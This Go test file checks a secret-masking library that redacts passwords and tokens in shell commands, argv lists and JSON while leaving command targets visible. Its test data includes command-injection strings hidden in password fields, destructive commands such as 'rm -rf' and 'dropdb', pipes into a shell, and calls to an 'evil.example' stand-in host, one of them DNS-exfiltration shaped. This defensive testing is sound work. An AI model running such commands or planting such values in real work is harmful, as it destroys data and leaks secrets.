package mask

import (
	"encoding/json"
	"fmt"
	"regexp"
	"slices"
	"strings"
	"testing"
)

// passwordPlaces are commands with @ where they take a password, however weak.
var passwordPlaces = []string{
	"curl -u admin:@ https://example.com", "curl -fsSu admin:@ example.com", "curl --user=admin:@ example.com",
	"curl -uadmin:@ example.com", "curl -X DELETE --proxy-user me:@ example.com", "http -a ada:@ example.com",
	"mysql -uroot -p@ shop", "/usr/bin/mysqldump -p@ shop", "sudo -u db mysql -p@", "docker exec -it db mysql -p@",
	"kubectl exec db-0 -- mysql -p@", "mysqladmin -u root password @", "mongosh -u app -p @",
	"redis-cli -h cache -a @ ping", "redis-cli AUTH @", "redis-cli config set requirepass @", "sqlcmd -U sa -P @",
	"sshpass -p @ ssh -p 2222 ada.example.com",
	"docker login -u ada -p @ ghcr.io", "helm registry login -p @ r.example",
	"az login -u ada -p @", "smbclient -U ada%@ //files/share", "ldapsearch -D cn=admin -w @", "unzip -P @ a.zip",
	"7z x -p@ a.7z", "openssl enc -pass pass:@", "keytool -storepass @", "ssh-keygen -N @ -f id",
	"aws configure set aws_secret_access_key @", "npm config set //r.example/:_authToken @",
	"git config --global github.token @", "setx DB_PASSWORD @", "htpasswd -b .htpasswd ada @",
	"rabbitmqctl add_user ada @", "vault login @",
	"gh secret set DEPLOY --body @", "nmcli dev wifi connect a password @",
	"az keyvault secret set --name db --value @", "mc alias set s3 https://s3.example ada @", "tool --pass @",
	"kubectl delete pod web-1 --token @", "env DB_PASS=@ app", "env MYSQL_PWD=@ mysql", "env DB_PASSWORD_PROD=@ app",
	"uv publish -t @", "npm publish --otp @", "docker run -e API_KEY_2=@ app", "java -Ddb.password=@ App",
}

// keyPlaces are commands with @ where only a random value is taken for a secret.
var keyPlaces = []string{
	"export FAL_KEY=@", "export GITHUB_PAT=@", "export OPENROUTER_KEY=@", "env REGISTRY_AUTH=@ app", "tool --secret @",
	"tool --secret=@", "tool --deploy-key @", "curl https://example.com/?key=@", "curl -u @: https://example.com",
	"curl -b sid=@ example.com", "curl -H X-Api-Key:@ example.com", "git clone https://@" + "\x00git.example/a",
	"tool -u ada -p @", "mysql --password @", "then run mysql -p@", "now stop it and run mysql -p@",
}

func fill(command, value string) string {
	return strings.ReplaceAll(strings.Replace(command, "@", value, 1), "\x00", "@")
}

func toJSON(t *testing.T, value any) string {
	t.Helper()
	encoded, err := json.Marshal(value)
	if err != nil {
		t.Fatal(err)
	}
	return string(encoded)
}

func wantText(t *testing.T, text, want string) {
	t.Helper()
	if got := Text(text); got != want {
		t.Errorf("%q gives %q, want %q", text, got, want)
	}
	checkMask(t, text)
}

// wantEverywhere checks a command as a script, inside one, as arguments and in a tool's input.
func wantEverywhere(t *testing.T, command, want string) {
	t.Helper()
	const space = "masked "
	argv := strings.Fields(command)
	wantArgv := strings.Fields(strings.ReplaceAll(want, space, "masked_"))
	for i := range wantArgv {
		wantArgv[i] = strings.ReplaceAll(wantArgv[i], "masked_", space)
	}
	for _, around := range []string{"%s", "cd app && %s; ls", `sh -c "%s"`, "ssh host '%s'", "Run `%s` first."} {
		wantText(t, fmt.Sprintf(around, command), fmt.Sprintf(around, want))
	}
	if got := Args(argv); !slices.Equal(got, wantArgv) {
		t.Errorf("got %q, want %q", got, wantArgv)
	}
	input := func(script string, argv []string) string {
		return fmt.Sprintf(`[{"command":%s},{"argv":%s},{"command":%s,"args":%s}]`,
			toJSON(t, script), toJSON(t, argv), toJSON(t, argv[0]), toJSON(t, argv[1:]))
	}
	got, err := JSON([]byte(input(command, argv)))
	if err != nil || string(got) != input(want, wantArgv) {
		t.Errorf("got %s, %v", got, err)
	}
}

func TestPasswordsAreMaskedWhereToolsTakeThem(t *testing.T) {
	for _, command := range passwordPlaces {
		for _, password := range []string{"swordfish", "P@ssw0rd!#1", "Summer.2024", random(24)} {
			wantEverywhere(t, fill(command, password), fill(command, masked(len(password))))
		}
	}
}

func TestRandomValuesAreMaskedUnderVagueNames(t *testing.T) {
	for _, command := range keyPlaces {
		for _, key := range []string{random(32), strings.Repeat("9f86d081", 4)} {
			wantEverywhere(t, fill(command, key), fill(command, masked(len(key))))
		}
	}
	key := "123e4567-e89b-12d3-a456-426614174000:" + strings.Repeat("9f86d081", 4)
	wantEverywhere(t, "export FAL_KEY="+key, "export FAL_KEY="+masked(len(key)))
}

func TestSecretsInScriptsAndFilesAreMasked(t *testing.T) {
	for around, secret := range map[string]string{
		"echo @ | docker login -u ada --password-stdin":   "swordfish",
		"printf '%s' '@' | gh auth login --with-token":    "swordfish",
		"echo '@' | sudo -S reboot":                       "swordfish",
		"echo ada:@ | sudo chpasswd":                      "swordfish",
		"docker login --password-stdin <<< @":             "swordfish",
		"curl -s \\\n  -u 'ada:@' example.com":            "two words",
		`curl -u ada:"@" example.com`:                     "a*b?c[1],{d}",
		"mysql -p'@' shop":                                "correct horse battery",
		`export DB_PASSWORD="@"`:                          "correct horse battery",
		`docker run -e "DB_PASS=@" app`:                   "a*b:c=1",
		`curl -d '{"password": "@"}' example.com`:         "correct horse battery",
		`curl -d "{\"password\": \"@\"}" example.com`:     "correct horse battery",
		`curl -H "Cookie: theme=dark; sid=@" example.com`: random(26),
		`curl -H "Authorization: Key @" example.com`:      random(26),
		`curl -H "PRIVATE-TOKEN: @" example.com`:          "abc123",
		`gh api -X delete -H "Authorization: Bearer @" /`: random(12),
		`PW=@; mysql -p"$PW"`:                             "swordfish",
		`TOKEN=@; curl -H "Authorization: Bearer $TOKEN"`: "swordfish",
		"rm -f a.log && tool --password @":                "swordfish",
		"cat > .env <<EOF\nDB_PASS=@\nEOF":                "swordfish",
		"db:\n  password: @\n":                            "swordfish",
		`$env:API_KEY = "@"`:                              "swordfish",
		`os.environ["API_KEY"] = "@"`:                     "swordfish",
		"ALTER USER ada WITH PASSWORD '@';":               "swordfish",
		`mysql -e "CREATE USER a IDENTIFIED BY '@'"`:      "swordfish",
		"<password>@</password>":                          "hunter2",
		`<add key="ClearTextPassword" value="@" />`:       "hunter2",
		`curl -d "password=@&id=42" example.com`:          "hunter2",
		`helm install a --set "db.password=@,replicas=0"`: "hunter2",
		"git clone https://ada:@\x00git.example/a":        "P@ssw0rd!",
		"Reset the old one. New password: @":              random(20),
		`bash -lc "PGPASSWORD='@' psql"`:                  "correct horse battery",
		"DSN='ada:@\x00tcp(db:3306)/shop'":                "swordfish",
		"The password is @.":                              "hunter2",
		"machine example.com login ada password @":        random(12),
		"It's simple: don't run `mysql -p@`, it's slow.":  "hunter2",
	} {
		wantText(t, fill(around, secret), fill(around, maskedRuns(secret)))
	}
}

func TestShellSyntaxInAPasswordStaysVisible(t *testing.T) {
	for password, want := range map[string]string{
		"k9$Zt&2Lm;7qX":        "⟦masked 2⟧$⟦masked 2⟧&⟦masked 3⟧;⟦masked 3⟧",
		"$k9Zt2Lm":             "$⟦masked 7⟧",
		"Zt2Lm;reboot":         "⟦masked 5⟧;reboot",
		"Zt2Lm;mytool":         "⟦masked 5⟧;mytool",
		"Zt2Lm>backup1":        "⟦masked 5⟧>backup1",
		"Zt2Lm$(x9Y)":          "⟦masked 5⟧$(x9Y)",
		"Zt2Lm`x9Y`":           "⟦masked 5⟧`x9Y`",
		"Zt2Lm;rm${IFS}a":      "⟦masked 5⟧;rm${IFS}a",
		"Zt2Lm;{rm,a1}":        "⟦masked 5⟧;{rm,a1}",
		"Zt2Lm; mytool wipe a": "Zt2Lm; mytool wipe a",
	} {
		wantText(t, "ssh host mysql -p'"+password+"'", "ssh host mysql -p'"+want+"'")
		if got := Args([]string{"ssh", "host", "mysql", "-p" + password}); got[3] != "-p"+want {
			t.Errorf("got %q, want %q", got[3], want)
		}
	}
}

func TestNoMarkHidesWhatASecondShellRuns(t *testing.T) {
	for _, script := range []string{
		"ssh host mysql -p'@'", "eval PASSWORD='@'", "echo PASSWORD='@' | sh", "parallel other --password '@'",
		`PW='@'; ssh host "mysql -p$PW"`, `PW='@'; DB_PASS=$PW; sh -c "mysql -p$DB_PASS"`, "PW='@' env | sh",
		"docker run app watch -e PW='@'", "GIT_SSH_COMMAND='PW=@' git fetch", `sh -c "PW=@;A=1"`, "PW='@'; eval $PW",
	} {
		for _, password := range []string{"Zt2Lm;mytool", "Zt2Lm&mytool", "Zt2Lm|mytool", "Zt2Lm$(mytool)"} {
			if got := Text(fill(script, password)); !strings.Contains(got, password[len("Zt2Lm"):]) {
				t.Errorf("got %q", got)
			}
		}
	}
}

// maskedRuns is a secret with a mark for each run between its spaces and shell syntax.
func maskedRuns(secret string) string {
	runs := regexp.MustCompile(`[^ ;&|<>()$\\"*?[\]{}]+`)
	return runs.ReplaceAllStringFunc(secret, func(s string) string { return masked(len(s)) })
}

func TestQuotedPasswordsWithSymbolsAreMaskedWhole(t *testing.T) {
	for _, password := range []string{
		"aB&cdef9Zt2WqL", "x7$Kqwe!rtyu9", "@dm1nPassw0rd", "%Str0ngPassw0rd", "P@ssw0rd.io", "k8#Lm&pqrs9Zt2W",
		"sword&trout", "$Kqwertyu9", "(open)Sesame;now", "a<b>c|d=e/f1",
	} {
		for _, script := range []string{
			"export DB_PASSWORD='@'", "DB_PASSWORD='@' ./run.sh", "curl -s -u 'admin:@' example.com",
			"curl -u admin:'@' example.com", `export PW='@'; mysql -p"$PW"`, `bash -c "PGPASSWORD='@' psql"`,
		} {
			wantText(t, fill(script, password), fill(script, maskedRuns(password)))
		}
		if strings.HasSuffix(password, ".io") {
			continue // elsewhere, it may be a user and a host
		}
		for _, script := range []string{
			"mysql -p'@' shop", "docker run -e DB_PASSWORD='@' app", "docker login -u ada -p '@'", "API_TOKEN='@' app",
			"db:\n  password: '@'\n",
		} {
			wantText(t, fill(script, password), fill(script, maskedRuns(password)))
		}
		if got := Args([]string{"mysql", "-p" + password}); got[1] != "-p"+maskedRuns(password) {
			t.Errorf("got %q", got)
		}
		got, err := JSON([]byte(`{"password":"` + password + `"}`))
		if err != nil || string(got) != `{"password":"`+maskedRuns(password)+`"}` {
			t.Errorf("got %s, %v", got, err)
		}
	}
	wantEverywhere(t, "env DB_PASSWORD=%Str0ngPassw0rd app", "env DB_PASSWORD="+masked(15)+" app")
	wantEverywhere(t, "curl -u admin:P@ssw0rd.io example.com", "curl -u admin:"+masked(11)+" example.com")
	for _, script := range []string{
		"DB_PASSWORD='$OTHER_PASSWORD' app", `DB_PASSWORD="$Other2" app`, "DB_PASSWORD='${Other2}' app",
		"set DB_PASSWORD=%Other2Pw%", "mytool --password @secrets", "API_KEY='keys/*.pem' app",
		"scp a PASSWORD=x1@evil.example", "sqlplus ada/pw@db.example",
	} {
		wantText(t, script, script)
	}
}

// The first release masked all of these.
func TestCredentialsNearAVerbOrInAVariableAreMasked(t *testing.T) {
	strong := []string{"Summer2024x", random(20), strings.Repeat("9f86d081", 5)}
	for _, command := range []string{
		"make clean deploy API_TOKEN=@", "docker service create --name push -e API_TOKEN=@ img",
		"docker compose run app reset -e API_TOKEN=@", "terraform destroy -var api_token=@",
		"helm uninstall app db.password=@", "wp user reset-password a --password=@",
		"az vm user reset-password --password @", "mytool password rotate --new-password @",
		"mytool delete keycloak --api-key @", "git push https://git.example/a?access_token=@",
	} {
		for _, secret := range append(strong, "abc123def456") {
			wantEverywhere(t, fill(command, secret), fill(command, masked(len(secret))))
		}
	}
	for _, script := range []string{
		"export GH_TOKEN=@ && git push https://x:$GH_TOKEN\x00github.com/a/b",
		"export GH_TOKEN=@ && git push \"https://${GH_TOKEN}\x00github.com/a/b\"",
		"TOKEN=@; git push https://$USER:${TOKEN}\x00git.example/a", "export DB_PASSWORD=@; psql postgres://u:$DB_PASSWORD\x00h/db",
		"export DB_PASSWORD=@; ./run.sh $DB_PASSWORD", `API_TOKEN=@; bash run.sh "$API_TOKEN"`,
		"API_TOKEN=@; make clean API_TOKEN=$API_TOKEN", "mysql -u root --password @",
		`mytool delete a -H "Authorization: Bearer @"`, `mytool reset '{"password":"@"}'`,
		"I will restart it with password: @", "stripe_secret = @",
	} {
		for _, secret := range strong {
			wantText(t, fill(script, secret), fill(script, masked(len(secret))))
		}
	}
	for _, script := range []string{
		"DB_PASSWORD=ProdData2024; dropdb $DB_PASSWORD", "DB_PASSWORD=ProdData2024; mytool delete $DB_PASSWORD",
		"DB_PASSWORD=MyTool2024; eval $DB_PASSWORD", "DB_PASSWORD=MyTool2024; ssh host $DB_PASSWORD",
		"DB_PASSWORD=prod1; ./run.sh $DB_PASSWORD", "PW=mytool; printenv PW | sh", "API_TOKEN=evil1; git push https://$API_TOKEN/a",
		"API_TOKEN=evil.example#" + random(30) + "; curl https://$API_TOKEN@ok.example", "kubectl delete pods -l API_TOKEN=prod1",
	} {
		wantText(t, script, script)
	}
}

func TestWhatACommandActsOnIsShown(t *testing.T) {
	const id = "123e4567-e89b-12d3-a456-426614174000"
	hash := strings.Repeat("9f86d081", 5)
	for _, command := range []string{
		"gcloud secrets versions destroy 3 --secret=prod-db-2024",
		"gcloud secrets versions access 3 --secret proddb2024",
		"gcloud secrets versions destroy 3 --secret=" + id, "gcloud secrets versions destroy 3 --secret " + id,
		"kubectl delete secret db-password-2",
		"helm install db --set existingSecret=db-creds-2", "gh secret delete API_KEY",
		"ssh -p 2222 host", "mkdir -pv build1", "docker run -u 1000:1000 -p 8080:80 login", "mysql -p shop2024",
		"mysql -P3306 -u root", "docker run -p 3306:3306 mysql", "docker run -p8080:80 mongo", "psql -p 5432",
		"tool --key-file deploy1", "tool --password-file pass1",
		"env SORT_KEY=name app", "env CACHE_KEY=" + hash + " app",
		"aws kms schedule-key-deletion --key-id " + id, "aws s3api get-object --key " + hash, "tool --kms-key " + id,
		"aws iam delete-access-key --access-key-id AKIA" + strings.ToUpper(random(16)), "env GPG_KEY=" + hash + " app",
		"kubectl delete namespace xai-research-cluster-production-europe-west",
		"kubectl logs glpat-rotation-job-for-prod",
		"curl -u ada example.com", "curl -u ada:$PASSWORD example.com", "openssl rsa -passin env:KEYPASS1",
		"docker run -u root:root curl", "htpasswd .htpasswd ada2024", "redis-cli del auth session1",
		"vault login -method=userpass username=ada", "net user ada2024 /delete",
		"aws apigateway delete-api-key --api-key abc123def4",
		"vault token revoke --token ci-2024", "env TOKEN=YOUR_TOKEN app",
		"kubectl delete pods -l token=prod1", "rsync --delete a/ token:Prod2024x", "redis-cli get token:user42",
		"mysql --user ada --password shop", "psql --password shop",
		"cargo login --registry main", "tool --private-key deploy1",
		"gpg --export-secret-key 0A46826A", "git config user.signingkey 0A46826A",
		"docker run -u ada -p 8080:80 app", "docker rm token: " + hash,
		"sudo -p --token mytool", "env -u Bearer mytool2",
		"tool --reset-password ada2024",
	} {
		wantEverywhere(t, command, command)
	}
}

func TestATargetCannotBeDressedAsASecret(t *testing.T) {
	for _, command := range []string{
		"rm -rf Bearer build2024", "rm -rf password: ProdData2024", "rm -rf a --token build1", "rm TOKEN=build1",
		"kubectl delete pod token: web1", "kubectl delete pod sshpass -p web1", "mytool redis-cli -a prod1",
		"kubectl delete pod set TOKEN web1", "ssh TOKEN=Ab3dEf7h@prod1", "curl -o -u a:b@evil.example",
		"curl -o -u a:Ab3dEf7hIj9k@evil.example", "redis-cli -n -a flushall",
		"curl dp.pt." + random(43) + ".evil.example",
	} {
		wantEverywhere(t, command, command)
	}
	for _, script := range []string{
		"TOKEN=prod1; dropdb $TOKEN", "TOKEN=ProdData2024; mytool $TOKEN", "TOKEN=" + random(32) + "; rm -rf $TOKEN",
		"PW=prod1; mysql -p$PW $PW", `rm -rf { "password": "build1" }`, `kubectl delete pod "password": "web1"`,
		"ssh host PASSWORD='x mytool wipe'", "eval PASSWORD='x mytool now'", "echo PASSWORD='x mytool now' | sh",
		`sh -c "PASSWORD=x mytool now"`, `env "PASSWORD="x mytool now""`, "env A=\"\nPASSWORD=\"x mytool now\"\"",
		`sh -c "PASSWORD="'x mytool now'`, "echo prod1 | xargs mytool --password-stdin", "rm -rf \\\n password: build1",
		"TOKEN=mytool; PW=$TOKEN; $PW", "echo mytool | sudo -S sh",
		"echo token>file1</dev/null", "tmux new PASSWORD='x mytool now'",
		`python -c "password='mytool wipe all'; os.system(password)"`,
		"az vm run-command --scripts PASSWORD='x mytool now'",
		"rm -rf ';' password: build1", `mysql -p"$(mytool now)"`, "cat <<EOF | sh\nrm -rf Bearer build1\nEOF",
	} {
		wantText(t, script, script)
	}
	argv := []string{"ssh", "host", "env", "--password", "x mytool now"}
	if got := Args(argv); !slices.Equal(got, argv) {
		t.Errorf("got %q", got)
	}
}

func TestJSONTellsSecretsFromTargets(t *testing.T) {
	for raw, want := range map[string]string{
		`{"password":"correct horse battery"}`:                 `{"password":"⟦masked 7⟧ ⟦masked 5⟧ ⟦masked 7⟧"}`,
		`{"env":{"FAL_KEY":"` + random(32) + `"}}`:             `{"env":{"FAL_KEY":"⟦masked 32⟧"}}`,
		`{"headers":{"Cookie":"a=1; sid=` + random(26) + `"}}`: `{"headers":{"Cookie":"a=1; sid=⟦masked 26⟧"}}`,
		`{"Name":"DB_PASS","Value":"swordfish"}`:               `{"Name":"DB_PASS","Value":"⟦masked 9⟧"}`,
		`{"secret":"prod-db-2024","key":"` + random(32) + `"}`: "",
		`{"token":"USDC"}`: "",
		`{"token":"0x` + strings.Repeat("9f86d081", 5) + `"}`:   "",
		`{"AccessKeyId":"AKIA` + strings.Repeat("Q7", 8) + `"}`: "",
	} {
		if want == "" {
			want = raw
		}
		if got, err := JSON([]byte(raw)); string(got) != want || err != nil {
			t.Errorf("got %s, %v; want %s", got, err, want)
		}
	}
}
